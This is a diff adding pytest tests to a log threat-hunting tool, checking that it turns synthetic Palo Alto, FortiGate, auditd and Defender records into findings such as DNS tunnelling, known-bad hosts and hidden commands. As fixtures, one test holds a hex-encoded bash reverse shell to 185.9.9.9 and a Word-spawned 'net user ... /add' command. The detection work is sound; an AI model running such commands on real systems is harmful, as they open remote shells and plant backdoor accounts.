@@ -2,6 +2,7 @@
 
 import json
 import random
+import re
 import time
 from functools import cache
 
@@ -11,7 +12,7 @@ import text_logs as t
 from text_logs import Call, write
 from watches import findings_in, run_watch
 
-from outwood import InputError, Settings, hunt
+from outwood import InputError, Settings, hunt, learn
 from outwood.analysis.catalogue import load_catalogue
 from outwood.logs.formats import files, splitting
 from outwood.logs.formats.files import LogFile
@@ -176,6 +177,40 @@ def test_thousands_of_alerts_are_a_few_findings(beside):
     assert machine.severity.level <= 1
 
 
+def test_firewalls_threat_lines_are_alerts_requests_and_lookups(tmp_path):
+    beacon = [t.Call(300 * n, "10.2.0.5", "185.2.7.7") for n in range(60)]
+    lines = [
+        t.palo_alto_threat(beacon[1], "spyware", "", "Some RAT, Command and Control(12345)", "any", "critical"),
+        t.palo_alto_threat(beacon[2], "url", "bad.example/a,b", "(9999)", "malware", "informational"),
+        t.palo_alto_threat(t.Call(900, "10.2.0.6", "185.2.7.8"), "url", "listed.example/x", "(9999)", "news", "low"),
+    ]
+    write(tmp_path / "logs" / "pa.log", [*map(t.palo_alto, beacon), *lines])
+    names = [f"{random.Random(n).getrandbits(160):040x}.tunnel.example" for n in range(300)]
+    lines = [
+        t.fortigate_utm(
+            t.Call(n * 7, "10.3.0.5", "10.3.0.2", 53), "dns", f'eventtype="dns-{way}" xid={n} qname="{name}"'
+        )
+        for n, name in enumerate(names)
+        for way in ("query", "response")
+    ]
+    call = t.Call(9, "10.3.0.7", "185.3.7.7")
+    lines += [
+        t.fortigate_utm(call, "ips", 'severity="high" attack="Some.Botnet" url="/a attack=Other"'),
+        t.fortigate_utm(
+            call._replace(source="10.3.0.8"), "webfilter", 'hostname="listed.example" url="https://listed.example/"'
+        ),
+        t.fortigate_utm(call._replace(source="10.3.0.9"), "app-ctrl", 'app="HTTP.BROWSER"'),
+    ]
+    write(tmp_path / "logs" / "forti.log", lines)
+    result = hunt(tmp_path / "logs", top=0, intel=write(tmp_path / "intel.txt", ["listed.example"]))
+    told = str(result.findings)
+    assert 'Palo Alto raised "Some RAT, Command and Control"' in told and "FortiGate: Some.Botnet" in told
+    assert [each.count for each in about(result, "10.3.0.5") if each.kind == "dns-tunnel"] == [300]
+    listed = {host for each in result.findings if "listed.example" in each.title for host in each.sources}
+    assert listed == {"10.2.0.6", "10.3.0.8"} and "10.3.0.9" not in told
+    assert (result.summary.rows_by_log["firewall alert"], result.summary.skipped) == (3, 0)
+
+
 def test_chainsaw_and_zircolite_name_a_machine_and_a_rule(tmp_path):
     when, event = "2025-03-18T08:00:00Z", {"data": {"Event": {"System": {"Computer": "pc1"}}}}
     hit = {"name": "A", "timestamp": when, "authors": ["x"], "level": "high"}
@@ -270,6 +305,7 @@ def test_a_large_log_can_be_read_in_spans(folder):
 SAMPLES = {
     **{form.__name__: ("", form(t.calls(1)[0]).splitlines()[-1]) for form in FIREWALLS.values()},
     "combined": ("", t.combined(t.browsing(1)[0])),
+    "threat": ("", t.palo_alto_threat(t.calls(1)[0], "url", "a.example/b", "(9999)", "malware", "low")),
     "squid": ("", t.squid(t.browsing(1)[0])),
     "w3c": (t.BLUE_COAT, t.blue_coat(t.browsing(1)[0])),
     "snort": ("", t.snort(1, "10.0.0.1", "1.2.3.4", "A rule")),
@@ -321,3 +357,37 @@ def test_a_watch_follows_growing_files(folder, alone, tmp_path):
         assert " 0 skipped" in told
     seen = {(each["kind"], each["title"].split()[0]) for each in findings_in(tmp_path / "out")}
     assert seen >= {(each.kind, each.title.split()[0]) for each in alone.findings if each.severity.level}
+
+
+@pytest.mark.slow
+def test_processes_from_auditd_and_defender_work_in_every_command(tmp_path):
+    logs, digest, secret = tmp_path / "logs", "ab" * 32, "Zq9secret"
+    shell = b"bash -i >& /dev/tcp/185.9.9.9/443 0>&1".hex().upper()
+    write(logs / "audit.log", [t.audited(60, 7, 20, 10, f'argc=3 a0="sh" a1="-c" a2={shell}')])
+    start = {
+        "Timestamp": t.at(60, "%FT%TZ"), "DeviceName": "till4.corp.example", "ReportId": 1, "AccountName": "gwen",
+        "FileName": "cmd.exe", "FolderPath": "C:\\Windows\\System32\\cmd.exe", "SHA256": digest, "ProcessId": 8,
+        "ProcessCommandLine": f"cmd /c net user spare {secret} /add", "InitiatingProcessFileName": "winword.exe",
+    }  # fmt: skip
+    pl.DataFrame([start]).write_csv(logs / "defender.csv")
+    write(logs / "squid.log", map(t.squid, t.browsing(6)))
+    write(logs / "hayabusa.csv", [hayabusa(60, "Account made on till4", "high", "till4.corp.example")], HAYABUSA)
+    intel = write(tmp_path / "intel.txt", [digest, "185.9.9.9"])
+
+    result = hunt(logs, top=0, intel=intel)
+    found = {(each.kind, each.source) for each in result.findings}
+    assert found >= {("hidden-command", "db1"), ("known-bad", "till4"), ("known-bad", "db1"), ("beacon", "10.6.0.5")}
+    assert "Hayabusa raised" in str(result.findings) and secret not in str(result.findings)
+
+    masked = hunt(logs, top=0, intel=intel, pseudonymize="key")
+    masked.report(tmp_path / "report.html")
+    shown = [str(masked.findings), str(masked.stories), (tmp_path / "report.html").read_text()]
+    shown += [masked.records(each).write_csv() for each in masked.findings]
+    assert len(masked.findings) == len(result.findings)
+    assert not re.search(rf"\b(?:db1|till4|gwen|corp\.example|10\.6\.0\.5|{secret})\b", " ".join(shown))
+
+    learned = learn(logs, tmp_path / "normal", top=0)
+    assert not hunt(logs, top=0, baseline=tmp_path / "normal", new=True).findings
+    assert " 0 skipped" in run_watch(logs, tmp_path / "out", tmp_path / "state")
+    assert {each["id"] for each in findings_in(tmp_path / "out")} == {each.id for each in learned.findings}
+    assert secret not in (tmp_path / "out").read_text()
